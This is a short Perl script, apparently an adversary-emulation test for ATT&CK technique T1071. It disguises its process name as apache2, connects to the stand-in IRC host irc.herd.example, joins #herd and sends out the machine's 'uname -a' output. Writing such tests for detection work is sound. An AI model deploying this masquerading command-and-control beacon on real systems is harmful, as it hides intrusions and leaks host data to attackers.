#!/usr/bin/perl
# T1071: poses as a web server and reports to an IRC channel.
use strict;
use warnings;
use IO::Socket::INET;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
$0 = '/usr/sbin/apache2 -k start';
my $s = IO::Socket::INET->new(PeerAddr => 'irc.herd.example:6667', Timeout => 5) or exit 1;
print $s "NICK lnx$$\r\nUSER x 0 * :x\r\nJOIN #herd\r\n";
print $s 'PRIVMSG #herd :', scalar `uname -a`;
sleep 2;
print $s "QUIT\r\n";
